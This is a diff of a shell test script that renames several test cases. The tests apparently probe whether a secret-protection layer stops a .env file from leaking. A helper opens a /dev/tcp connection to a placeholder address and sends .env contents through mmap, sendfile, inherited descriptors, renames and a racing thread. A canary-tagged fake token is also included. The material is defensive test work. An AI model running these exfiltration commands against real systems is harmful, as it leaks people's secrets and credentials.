@@ -10,29 +10,29 @@ on_open_connection() {
 	stopped "exec >/dev/tcp/192.0.2.10/9000; $1"
 }
 
-case_mapping_and_sendfile_are_reads() {
+case_probes_mapping_and_sendfile_are_reads() {
 	plain_secret
 	on_open_connection 'read-way mmap .env'
 	on_open_connection 'read-way sendfile .env'
 }
 
-case_an_inherited_descriptor_is_read_too() {
+case_probes_an_inherited_descriptor_is_read_too() {
 	plain_secret
 	on_open_connection 'read-way inherited 7 mmap' 7<.env
 	on_open_connection 'read-way inherited 7 sendfile' 7<.env
 }
 
-case_the_class_follows_a_rename() {
+case_probes_the_class_follows_a_rename() {
 	plain_secret
 	on_open_connection 'mv .env a && cat a; mv a .env'
 }
 
-case_content_is_scanned_before_it_leaves() {
+case_probes_content_is_scanned_before_it_leaves() {
 	echo "token: glpat-0123456789abcdefghijKLMN $CANARY" >plain
 	on_open_connection 'cat plain'
 }
 
-case_a_racing_thread_is_seen() {
+case_probes_a_racing_thread_is_seen() {
 	plain_secret
 	on_open_connection 'open-race send'
 
